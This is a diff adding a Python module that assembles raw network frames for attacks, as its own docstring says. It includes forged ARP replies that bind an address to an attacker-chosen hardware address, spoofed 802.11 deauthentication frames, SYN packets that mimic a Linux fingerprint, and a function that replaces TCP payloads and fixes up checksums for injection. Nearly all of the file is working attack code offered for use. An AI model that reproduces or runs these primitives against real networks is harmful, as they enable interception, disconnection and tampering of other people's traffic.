@@ -1,0 +1,75 @@
+"""Build and read the frames that attacks send, where Scapy would be too slow for each one."""
+
+import socket
+import struct
+from typing import NamedTuple
+
+from scapy.layers.l2 import ARP, Ether
+from scapy.utils import checksum
+
+IPV4, TCP = b"\x08\x00", 6
+BROADCAST = b"\xff" * 6
+SYN, RST, ACK = 0x02, 0x04, 0x10
+
+
+class Segment(NamedTuple):
+    """A TCP segment, as found in an Ethernet frame."""
+
+    source: str
+    target: str
+    source_port: int
+    target_port: int
+    flags: int
+    payload: bytes
+
+
+def addresses(frame: bytes) -> tuple[str, str] | None:
+    """An IPv4 frame's source and target."""
+    if frame[12:14] != IPV4:
+        return None
+    return socket.inet_ntoa(frame[26:30]), socket.inet_ntoa(frame[30:34])
+
+
+def segment(frame: bytes) -> Segment | None:
+    """The TCP segment in a frame, if it has one."""
+    if not (ends := addresses(frame)) or frame[23] != TCP:
+        return None
+    ports = struct.unpack_from(">HH", frame, 34)
+    return Segment(*ends, ports[0], ports[1], frame[47], frame[34 + 4 * (frame[46] >> 4) :])
+
+
+def with_payload(frame: bytes, payload: bytes) -> bytes:
+    """A TCP frame with its payload replaced by one of the same length."""
+    return frame[:34] + _summed(frame[26:34], frame[34 : -len(payload)] + payload)
+
+
+def syn(macs: bytes, source: str, target: str, port: int, noise: bytes) -> bytes:
+    """A connection request with Linux's usual options. `noise` is 12 random bytes."""
+    ends = socket.inet_aton(source) + socket.inet_aton(target)
+    source_port = 32768 + int.from_bytes(noise[:2], "big") % 28232
+    tcp = struct.pack(">HH4sIBBHHH", source_port, port, noise[2:6], 0, 0xA0, SYN, 64240, 0, 0)
+    tcp += b"\x02\x04\x05\xb4\x04\x02\x08\x0a" + noise[6:10] + b"\0\0\0\0\x01\x03\x03\x07"
+    ip = struct.pack(">BBH2sHBBH", 0x45, 0, 20 + len(tcp), noise[10:], 0x4000, 64, TCP, 0) + ends
+    return macs + IPV4 + ip[:10] + struct.pack(">H", checksum(ip)) + ends + _summed(ends, tcp)
+
+
+def arp(
+    operation: str, *, sender: bytes, to: bytes, claim: tuple[str, bytes], target: str
+) -> bytes:
+    """A `who-has` or an `is-at`, in which the `claim` binds an address to a hardware address."""
+    known = bytes(6) if to == BROADCAST else to
+    message = ARP(
+        op=operation, psrc=claim[0], hwsrc=claim[1].hex(":"), pdst=target, hwdst=known.hex(":")
+    )
+    return bytes(Ether(src=sender.hex(":"), dst=to.hex(":")) / message)
+
+
+def deauthentication(station: bytes, bssid: bytes) -> bytes:
+    """An 802.11 frame, as from the access point, that tells a station it is not associated."""
+    return b"\xc0\0\0\0" + station + bssid + bssid + b"\0\0\x07\0"
+
+
+def _summed(ends: bytes, tcp: bytes) -> bytes:
+    blank = tcp[:16] + b"\0\0" + tcp[18:]
+    total = checksum(ends + struct.pack(">HH", TCP, len(tcp)) + blank)
+    return tcp[:16] + struct.pack(">H", total) + tcp[18:]
